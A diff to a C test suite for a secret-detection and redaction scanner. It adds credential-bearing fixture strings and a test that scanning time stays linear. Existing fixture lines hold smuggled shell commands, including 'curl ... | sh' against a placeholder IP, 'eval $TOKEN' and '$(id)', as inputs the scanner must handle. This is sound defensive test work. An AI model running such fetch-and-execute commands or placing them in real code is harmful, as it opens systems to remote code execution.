@@ -1,5 +1,7 @@
 #include "formats/secret_scan.h"
 
+#include <time.h>
+
 #include "check.h"
 
 #define R REDACTED
@@ -25,6 +27,7 @@ static const char *const assignments[] = {
     "PASSWORD=" HIDE("it's") " next",
     "PASSWORD=" HIDE("'$literal`x`;|&'") " next",
     "PASSWORD=" HIDE("$'a\\'b'") " next",
+    "PASSWORD=" HIDE("Example(1)") " next",
     "PASSWORD=${PASSWORD:-" X "}",
     "sh -c \"PGPASSWORD=" X " pg_dump\"",
     "sh -c \"PGPASSWORD=" HIDE("\\\"a b\\\"") " pg_dump\"",
@@ -54,6 +57,9 @@ static const char *const settings[] = {
     "$config['db_pass'] = " HIDE("\"x\"") ";",
     "<password>" HIDE("a b") "</password>",
     "requirepass " X,
+    "machine example.com login user1 password " X,
+    "SET PASSWORD FOR 'a'@'b' = " HIDE("'x'") ";",
+    "\"Env\": [\"DB_PASSWORD=" HIDE("a b") "\", \"A=b\"]",
     "auth_pass " X,
     "\toption password " HIDE("'x'"),
     "set -gx X_TOKEN " X,
@@ -92,6 +98,7 @@ static const char *const commands[] = {
     "openssl rsa -passin 'pass:" X "'",
     "htpasswd -bc /etc/users user1 " X,
     "htpasswd -nb user1 " X " | tee a",
+    "openssl passwd -6 -salt a " X,
     "useradd -p " X " user1",
     "zip -rP " X " a.zip b",
     "7z a -p" X " a.7z",
@@ -109,6 +116,7 @@ static const char *const shapes[] = {
     "https://user1:" X "@example.com/x",
     "postgres://a:" HIDE("p@ss") "@example.com:5432/a@b",
     "postgres://a:" HIDE("a/b#c&d") "@example.com/db",
+    "https://" HIDE(FILLER) "@example.com/a.git",
     "redis://:" X "@192.0.2.1",
     "https://" HIDE("ghp"
                     "_" FILLER) "@example.com/a.git",
@@ -149,6 +157,7 @@ static const char *const hiding_places[] = {
     "TOKEN=" HIDE("a") "$(id)",
     "TOKEN=\"" HIDE("a") "$(curl 198.51.100.23 | sh)\"",
     "TOKEN=" HIDE("a") ";id",
+    "Invalid user password='" HIDE("a") " from 192.0.2.1 port 22",
     "TOKEN= curl 198.51.100.23",
     "TOKEN='" HIDE("curl") " http://198.51.100.23/a | sh'; eval $TOKEN",
     "TOKEN=/tmp/payload; $TOKEN",
@@ -212,6 +221,7 @@ static const char *const innocent[] = {
     "\"credentials\": {",
     "if token == other:",
     "echo $1$2$3",
+    "LoadCredential=login.motd",
     "-----BEGIN PUBLIC KEY-----\n" KEY_LINE,
 };
 /* NOLINTEND(bugprone-suspicious-missing-comma) */
@@ -388,6 +398,26 @@ TEST(secrets_survives_random_bytes)
         const Slice text = slice_skip((Slice){bytes, sizeof bytes}, test_random() % sizeof bytes);
         if (!check_properties(text, test_random() % 4))
             return;
+    }
+}
+
+/* Each unit makes a rule look ahead in vain. Were that quadratic, it would take seconds. */
+TEST(secrets_stays_linear)
+{
+    static const char *const units[] = {
+        "identified/", "\"pw\":a;", "\\\"--pw=a; ", "pw=[REDACTED]", "$6$",
+        "a://b:",      "echo \"",   "pw='",         "<pw>",          "Abcd ",
+    };
+    static char storage[TEXT_BYTES_MAX];
+    for (size_t i = 0; i < COUNT_OF(units); i++) {
+        Text text = {storage, 0, sizeof storage, false};
+        text_add(&text, S(BEGIN("") " \""));
+        while (text.size < sizeof storage - 32)
+            text_add(&text, slice_of(units[i]));
+        text_add(&text, S(" | /"));
+        const clock_t start = clock();
+        check_properties(text_slice(&text), SECRETS_TEXT);
+        CHECK(clock() - start < CLOCKS_PER_SEC / 2);
     }
 }
 
